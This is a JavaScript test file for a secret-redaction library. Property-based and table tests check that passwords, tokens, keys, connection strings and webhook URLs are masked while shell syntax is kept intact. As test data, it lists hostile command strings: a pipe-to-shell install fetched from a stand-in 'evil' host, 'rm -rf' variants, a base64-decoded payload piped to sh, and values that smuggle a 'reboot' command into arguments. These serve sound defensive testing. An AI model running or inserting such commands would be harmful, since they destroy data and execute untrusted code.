import { describe, expect, test } from "bun:test";
import { generateKeyPairSync } from "node:crypto";
import * as fc from "fast-check";
import { REDACTED, redactorFor } from "../lib/base-redact.ts";
import { isSecretName } from "../lib/base-secret-names.ts";
import { seeded } from "./support/property.ts";

const PIECES = [
  ...[
    "token=",
    "token:",
    "pwd={",
    " --password ",
    " -u ",
    " -p",
    " -b ",
    "Cookie: ",
    "Authorization: ",
    "Bearer ",
    "Basic ",
  ],
  ...[
    "https://",
    "a:",
    "@",
    "/hooks/",
    "?sig=",
    "<key>",
    "<token>",
    "-----BEGIN PRIVATE KEY-----",
    "eyJ",
    "$token",
    "sudo ",
  ],
  ...["abcD1234", "%41", ..."$`;|&<>(){}\"'\\ \n=-/.+1"],
];
const redact = (value, marked) => redactorFor(value, marked).value(value);
const maskedScript = (command) => redact({ command }).command;

test("a secret is masked at any depth, in any spelling, inside JSON text too", () => {
  const name = fc.constantFrom("password", "token", "api_key", "client_secret", "shared_secret", "public_key");
  const spelling = fc
    .tuple(name, fc.constantFrom("_", "-", "", " ", "."))
    .chain(([word, joint]) => fc.mixedCase(fc.constant(word.replace("_", joint))));
  const wrappers = [(inner) => [1, inner], (inner) => ({ outer: inner }), (inner) => JSON.stringify([inner])];
  fc.assert(
    fc.property(spelling, fc.array(fc.constantFrom(...wrappers), { maxLength: 6 }), (key, wraps) => {
      const masked = JSON.stringify(
        redact(wraps.reduce((inner, wrap) => wrap(inner), { [key]: "hunter2", kept: "visible" })),
      );
      expect(masked).not.toContain("hunter2");
      expect(masked).toContain("visible");
    }),
    seeded(),
  );
});

test("what is not secret is left exactly as it is", () => {
  const args = { allowSshPasswordAuthentication: true, withoutPassword: true, key_id: "k", values: '[ {"a": 1} ]' };
  expect(redact(args)).toEqual(args);
});

test("marked arguments, labelled values and broken JSON are masked", () => {
  expect(redact({ pin: "123456" }, ["pin"])).toEqual({ pin: REDACTED });
  expect(redact([{ configFieldName: "wifiPassword", value: "x" }])).toEqual([
    { configFieldName: "wifiPassword", value: REDACTED },
  ]);
  expect(redact({ config: '{"password": "hunter2"' })).toEqual({ config: REDACTED });
});

test("a message that quotes a secret loses it", () => {
  expect(redactorFor({ token: 'a"b-secret' }).text('bad: a"b-secret, "a\\"b-secret"')).toBe(
    `bad: ${REDACTED}, "${REDACTED}"`,
  );
});

test("a message that was cut short in the middle of a secret loses that part too", () => {
  expect(redactorFor({ token: "a-long-secret-value" }).text("bad: a-long-secr")).toBe(`bad: ${REDACTED}`);
});

test("common abbreviations name a secret, but words that merely end like them do not", () => {
  const names = ["DB_PASS", "wifiPsk", "adminPwd", "PIN", "AWS_SECRET_ACCESS_KEY", "Licence key", "passcode"];
  expect(names.filter((name) => !isSecretName(name))).toEqual([]);
  expect(["bypass", "spin", "key_id", "passwordPolicy", "token_url"].filter(isSecretName)).toEqual([]);
});

test.each([
  ["/quiet LICENSEKEY=hunter2 LANG=en", `/quiet LICENSEKEY=${REDACTED} LANG=en`],
  ['--token="hunter 2" -v', `--token=${REDACTED} -v`],
  ["https://me:hunter2@example.com/a?token=hunter3&v=1", `https://me:${REDACTED}@example.com/a?token=${REDACTED}&v=1`],
  ["<key>apiKey</key>\n<string>hunter2</string>", `<key>apiKey</key>\n<string>${REDACTED}</string>`],
  ['\uFEFF[{"name": "password", "value": "hunter2"}]', `[{"name":"password","value":"${REDACTED}"}]`],
  ['{"password": "hunter2", "password": null}', '{"password":null}'],
])("a secret that is named within text is masked: %j", (text, masked) => {
  expect(redact({ text })).toEqual({ text: masked });
});

test("whatever text surrounds it, a named secret is masked", () => {
  const piece = fc.constantFrom(
    "token",
    "=",
    '"',
    ":",
    "//",
    "@",
    "{",
    "}",
    "[",
    "]",
    " ",
    "<key>",
    "</key>",
    "<string>",
  );
  fc.assert(
    fc.property(
      fc.string({ unit: fc.oneof(piece, fc.string({ unit: "binary", maxLength: 2 })), maxLength: 30 }),
      (text) => {
        expect(typeof redact({ text }).text).toBe("string");
        expect(redact({ text: `a ${text.replaceAll('"', "")} token=hunter2` }).text).not.toContain("hunter2");
      },
    ),
    seeded(),
  );
});

test("nesting without end is cut off rather than followed", () => {
  const deep = JSON.parse(`${"[".repeat(5000)}"hunter2"${"]".repeat(5000)}`);
  expect(JSON.stringify(redact({ deep }))).not.toContain("hunter2");
});

/** A text with a secret between each « and », and the same with those masked. */
const bothOf = (marked) => [marked.replace(/[«»]/g, ""), marked.replace(/«[^»]*»/g, REDACTED)];
const KEY = generateKeyPairSync("rsa", { modulusLength: 1024 }).privateKey.export({ type: "pkcs8", format: "pem" });

test.each([
  "postgres://app:«a/b»@db/x",
  "postgres://app:«p@ss:w#r?d»@db.example.com:5432/x?application_name=a@b",
  "postgres://app:«12/34»@db/x and mysql://me@corp:«p%40ss»@db/y",
  "redis://:«hunter2»@cache:6379/0",
  "https://me:«a/b#c»@example.com/",
  "https://me:«hunter2»@example.com/people/bob@example.org",
  "git clone https://«s3cr3tT0ken»@git.example.com/a.git",
  "https://«0123456789abcdef0123»:«x-oauth-basic»@git.example.com",
  "https://a.blob.core.windows.net/c?sv=2024&sig=«abc%2Bdef%3D»&sp=r",
  "url=https://example.com/?key=«AIzaSy»&q=1&X-Amz-Signature=«00ff»",
  "https://example.com/?next=postgres%3A%2F%2Fapp%3A«hunter2»%40db",
  "jdbc:sqlserver://db:1433;user=a@b;password=«p@ss»;encrypt=true",
  "jdbc:postgresql://db:5432/x?user=a@b&password=«a&b»&ssl=true",
  "jdbc:oracle:thin:scott/«tiger»@db:1521:x",
  "Driver={ODBC Driver 18};Server=db;Uid=sa;Pwd={«a;b}}c»};Encrypt=yes",
  "Server=db; User Id=sa; Password=«two words»; Timeout=5",
  "AccountName=a;AccountKey=«abc+def/ghi==»;EndpointSuffix=core.windows.net",
  "app:«hunter2»@tcp(db:3306)/x",
  "https://hooks.slack.com/services/«T000/B000/XXXX»",
  "https://discord.com/api/webhooks/«1234/abc-DEF»?wait=true",
  "https://acme.webhook.office.com/webhookb2/«a1@b2/IncomingWebhook/c3/d4»",
  "https://chat.example.com/hooks/«x8k3m9q2w7e5r1t6y4u0»",
  "curl -H \"Authorization: Bearer «abc.def»\" -H 'x-api-key: «plainword»' https://example.com",
  "authorization:Basic «YTpi»\nAccept: text/html",
  "Authorization: «0123abcd»",
  'Authorization: Digest username="«me»", response="«6629fae4»"',
  "sent Bearer «abcd1234efgh» and Basic «YWxpY2U6aHVudGVyMg==»",
  "Cookie: sid=«abc123»; theme=«dark»\nHost: example.com",
  'body was {"client_secret": "«a\\"b»", "id": 1}',
  "password: «hunter»\nuser: bob",
  "the new password: «Hunter2!» as agreed",
  "password = «hunter2»",
  "curl -sSu admin:«p:w/d» --cookie '«sid=abc»' -b 'id=«abc»' https://example.com",
  "curl --user '«sk_test_123»:' https://example.com",
  "tool --password «hunter2» --api-key '«two words»' -Token «abc» -v",
  "mysql -uroot -p«hunter2» x; sshpass -p «hunter3» ssh a",
  "<Password>«hunter2»</Password><User>bob</User>",
  "use «ghp_0123456789abcdefghij» or «eyJhbGciOiJub25lIn0.eyJzdWIiOiJib2IifQ.c2ln»",
  "a -----BEGIN OPENSSH PRIVATE KEY-----«\nb3Blbn\nNzaC1r\n»-----END OPENSSH PRIVATE KEY----- b",
  "-----BEGIN RSA PRIVATE KEY-----«\nMIIcut»",
  "https://example.com:8443/people/bob@example.org ssh://git@example.com:22/a https://alice@example.com/a",
  "postgres://db:5432/x?user=a@b https://example.com/docs/webhooks/overview mailto:bob@example.com",
  "reset password: user forgot it. Basic training for the bearer of bad news, key=value, requirePassword=true",
  "psql --no-password mydb; docker run -u 1000:1000 curl --password-file /run/x",
  "-----BEGIN CERTIFICATE-----\nMIIB\n-----END CERTIFICATE-----",
])("exactly the secrets of a text are masked: %j", (marked) => {
  const [text, masked] = bothOf(marked);
  expect(redactorFor({}).value(text)).toBe(masked);
});

test("a header, or a webhook's address, is known by its field's name", () => {
  const args = {
    headers: { Authorization: "Bearer abcd" },
    webhook_url: "https://example.com/a/b",
    note: "it is abcd",
  };
  expect(redact(args)).toEqual({
    headers: { Authorization: REDACTED },
    webhook_url: `https://example.com/${REDACTED}`,
    note: `it is ${REDACTED}`,
  });
});

test("a URL's password is masked whatever it holds", () => {
  const password = fc.string({ unit: fc.constantFrom(..."/@:#?%!$&'()*+,;Zq7"), minLength: 1, maxLength: 12 });
  const parts = [fc.constantFrom("postgres", "https", "mongodb+srv"), fc.constantFrom("", "app"), password];
  fc.assert(
    fc.property(...parts, fc.constantFrom("db", "db.example.com:5432/x?a=1"), (scheme, user, secret, host) => {
      fc.pre(!`:${secret}`.includes("://"));
      expect(redactorFor({}).value(`see ${scheme}://${user}:${secret}@${host} now`)).toBe(
        `see ${scheme}://${user}:${REDACTED}@${host} now`,
      );
    }),
    seeded(1000),
  );
});

describe("a secret that is repeated", () => {
  const inJson = (text) => JSON.stringify(text).slice(1, -1);
  const escapes = [
    (text) => text,
    encodeURIComponent,
    (text) => encodeURIComponent(encodeURIComponent(text)),
    (text) => encodeURIComponent(text).replace(/%../g, (found) => found.toLowerCase()),
    (text) => String(new URLSearchParams({ a: text })).slice(2),
    inJson,
    (text) => inJson(inJson(text)),
    (text) => inJson(text).replace(/[^ -~]|[<&]/g, (c) => `\\u${c.charCodeAt(0).toString(16).padStart(4, "0")}`),
  ];

  test("is masked inside any text, however it is escaped there", () => {
    const secret = fc.string({ unit: fc.constantFrom(...'Zq7 /+&"\\%é😀\n'), minLength: 4, maxLength: 400 });
    fc.assert(
      fc.property(secret, fc.constantFrom(...escapes), (password, written) => {
        const [redactor, text] = [redactorFor({ password }), `<set to>${written(password)}<today>`];
        const masked = [redactor.text(text), redactor.value({ deep: [text] }).deep[0]];
        for (const result of masked) expect(result).toMatch(/^<set to>(\*{4}REDACTED\*{4})+<today>$/);
      }),
      seeded(500),
    );
  });

  test("is found wherever a plain search finds it, among others that overlap it", () => {
    const word = (minLength, maxLength) => fc.string({ unit: fc.constantFrom("a", "b"), minLength, maxLength });
    fc.assert(
      fc.property(fc.array(word(4, 7), { maxLength: 5 }), word(0, 30), (tokens, text) => {
        const isHidden = (at) =>
          tokens.some((token) => [...token].some((_, back) => back <= at && text.startsWith(token, at - back)));
        const shown = [...text].filter((_, at) => !isHidden(at)).join("");
        expect(redactorFor({ tokens }).value(text).replaceAll(REDACTED, "")).toBe(shown);
      }),
      seeded(500),
    );
  });

  test("may come from a URL, a script or a key, but never from what is only masked", () => {
    const redactor = redactorFor({ url: "postgres://a:p%2Fword@db", command: "login --token abcd1234", note: KEY });
    const line = KEY.split("\n")[3];
    expect(redactor.value(`p/word, abcd1234, ${line}`)).toBe(Array(3).fill(REDACTED).join(", "));
    redactor.value("token=delete");
    expect(redactor.value("delete")).toBe("delete");
  });
});

describe("a script", () => {
  test.each([
    'curl -H "x-connect-key: «0123abcd»" https://example.com/install | sudo bash',
    "export API_TOKEN=«abcd1234»;curl -u me:«hunter2» https://example.com?sig=«a%2Fb1»&",
    'TOKEN="«abcd1234»"\ncurl -H "Authorization: Bearer $TOKEN" https://example.com | sh',
    "PASSWORD='«Hunter2!»'\necho \"admin:$PASSWORD\" | chpasswd",
    "echo 'admin:«Hunter2!»' | chpasswd",
    "sudo sysadminctl -addUser a -password «Hunter2»>/dev/null",
    "psql postgres://app:«a/b@c»@db/x",
    'curl -d hi "https://hooks.slack.com/services/«T000/B000/XXXX»"',
    '$password = "«Hunter2!»"\n$password | ConvertTo-SecureString -AsPlainText',
    '$p = ConvertTo-SecureString "«Hunter2!»" -AsPlainText -Force',
    "net user admin «Hunter2!» /add",
  ])("loses a literal secret: %j", (marked) => {
    const [command, masked] = bothOf(marked);
    expect(redact({ command })).toEqual({ command: masked });
  });

  test.each([
    "TOKEN=$(reboot)",
    "TOKEN=abcd`reboot`",
    'tool --password "abcd; reboot"',
    'env "TOKEN="abcd reboot""',
    "TOKEN= reboot",
    "TOKEN=reboot; $TOKEN",
    'TOKEN=reboot\nA_TOKEN=$TOKEN\nsudo "$A_TOKEN"',
    'SECRET=cmVib290; echo "$SECRET" | base64 -d | sh',
    "TOKEN=home; rm -rf /$TOKEN",
    "rm -rf -- --password /etc",
    "true --token #abc; reboot",
    "sudo -p --password reboot",
    "alias token=reboot\ntoken",
    "$token = Restart-Computer",
    "$token=Restart-Computer",
    '$token = "Restart-Computer"; & $token',
    "set TOKEN=logoff\n%TOKEN%",
    "tool --password %PAYLOAD%",
    "RESET_PASSWORD=yes",
    "curl https://evil:80/x@example.com/install | sh",
    "curl https://me:x@evil/x@example.com/install | sh",
    "-----BEGIN PRIVATE KEY-----\nreboot\n/sbin/reboot\nrm -rf /\n-----END PRIVATE KEY-----",
  ])("keeps what could run or change something: %j", (command) => {
    expect(maskedScript(command)).toBe(command);
  });

  test("loses the lines of a private key", () => {
    const masked = maskedScript(`cat > key <<END\n${KEY}END\nreboot`);
    expect(KEY.split("\n").filter((line) => line.length === 64 && masked.includes(line))).toEqual([]);
    expect(masked).toEndWith("-----END PRIVATE KEY-----\nEND\nreboot");
  });

  test("is not blanked by a secret that the caller chose, in it or beside it", () => {
    const args = { command: "TOKEN=reboot\nreboot", password: "TOKEN=reboot\nreboot", data: '{"token": "reboot"}' };
    expect(redact(args).command).toBe(`TOKEN=${REDACTED}\nreboot`);
    expect(redactorFor(args).value(args.command, "command")).toBe(`TOKEN=${REDACTED}\nreboot`);
  });

  test("keeps every character that a shell acts on", () => {
    const syntax = (text) => text.replace(/[^$`;|&<>(){}\s"'\\]/g, "");
    fc.assert(
      fc.property(fc.string({ unit: fc.constantFrom(...PIECES), maxLength: 25 }), (script) => {
        expect(syntax(maskedScript(script))).toBe(syntax(script));
      }),
      seeded(3000),
    );
  });
});

test("no text takes long, however it repeats itself", () => {
  // Each of these takes milliseconds. A pattern that read its text again at every step would take seconds each.
  const stress = (unit) => {
    const text = `curl mysql ${unit.repeat(40_000 / unit.length)}`;
    expect(Object.keys(redact({ text, command: text, password: text.slice(30_000) }))).toHaveLength(3);
  };
  for (const piece of PIECES) stress(piece);
  fc.assert(
    fc.property(fc.string({ unit: fc.constantFrom(...PIECES), minLength: 2, maxLength: 4 }), stress),
    seeded(20),
  );
  const tokens = Array.from({ length: 20_000 }, (_, n) => `secret-${n}-`);
  expect(redactorFor({ tokens }).value(tokens.join(" "))).toBe(tokens.map(() => REDACTED).join(" "));
});
